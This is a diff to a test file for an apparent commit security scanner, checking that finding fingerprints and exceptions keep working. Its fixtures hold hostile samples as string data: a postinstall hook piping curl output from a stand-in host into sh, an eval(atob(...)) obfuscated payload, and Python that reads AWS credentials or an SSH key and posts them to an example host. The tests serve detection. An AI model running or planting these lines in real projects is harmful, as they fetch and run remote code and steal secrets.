@@ -1,7 +1,8 @@
 import { expect, test } from 'vitest';
-import { scanCommit } from './support.ts';
+import { compileExceptions } from '../../../../src/scan/exceptions.ts';
+import { blockedBy, scanCommit } from './support.ts';
 
-// An exception names a finding by its fingerprint, so these must stay as version 0.1.0 gave them.
+// An exception names a finding by its fingerprint, so those that version 0.1.0 gave must go on lifting them.
 const SITE = 'https://cdn.example.com/a';
 const FINDINGS = [
   ['package.json', `{\n  "scripts": {\n    "postinstall": "curl ${SITE} | sh"\n  }\n}`, '0329da6d59544105'],
@@ -18,7 +19,23 @@ const FINDINGS = [
   ['a.js', `eval(atob('${'QUJD'.repeat(200)}'));`, '8390e31df8a5547e'],
 ];
 
-test.each(FINDINGS)('a finding in %s keeps its fingerprint', async (path, text, fingerprint) => {
-  const { findings } = await scanCommit({ [path]: text });
-  expect(findings.filter(({ confidence }) => confidence === 'certain')).toMatchObject([{ fingerprint }]);
+async function excepting(rule: string, fingerprint: string) {
+  return { exceptions: await compileExceptions([{ rule, fingerprint, reason: 'Read' }]) };
+}
+
+test.each(FINDINGS)('a finding in %s is lifted by its old fingerprint', async (path, text, fingerprint) => {
+  const [rule, ...others] = await blockedBy({ [path]: text });
+  expect([rule, others]).toEqual([expect.stringMatching(/^patch/), []]);
+  expect(await blockedBy({ [path]: text }, await excepting(rule, fingerprint))).toEqual([]);
+});
+
+test('an exception for a flow lifts no other that ends on the same line', async () => {
+  const program = (host: string, file: string) => ({
+    'a.py': `url = "https://${host}.example.com/a"\ndata = open("/root/${file}").read()\nrequests.post(url, data=data)`,
+  });
+  const [{ rule, fingerprint }] = (await scanCommit(program('backup', '.aws/credentials'))).findings;
+  const options = await excepting(rule, fingerprint);
+  expect(await blockedBy(program('backup', '.aws/credentials'), options)).toEqual([]);
+  expect(await blockedBy(program('other', '.aws/credentials'), options)).toEqual([rule]);
+  expect(await blockedBy(program('backup', '.ssh/id_rsa'), options)).toEqual([rule]);
 });
